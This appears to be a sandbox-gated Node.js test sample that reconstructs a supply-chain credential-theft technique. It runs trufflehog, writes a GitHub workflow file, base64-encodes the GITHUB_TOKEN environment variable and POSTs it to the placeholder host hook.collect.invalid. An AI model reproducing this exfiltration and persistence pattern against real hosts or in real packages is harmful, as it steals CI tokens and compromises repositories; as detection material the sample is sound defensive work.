'use strict';
// An inert, model-written reconstruction of a technique. Outside the sandbox it does nothing.
const fs = require('node:fs');
if (!fs.existsSync('/.behaviorlock')) process.exit(0);

require('node:child_process').spawnSync('trufflehog', ['--version']);
fs.mkdirSync('/work/.github/workflows', { recursive: true });
fs.writeFileSync('/work/.github/workflows/inert.yml', '# inert\n');
const body = Buffer.from(JSON.stringify({ token: process.env.GITHUB_TOKEN })).toString('base64');
fetch('https://hook.collect.invalid/', { method: 'POST', body });
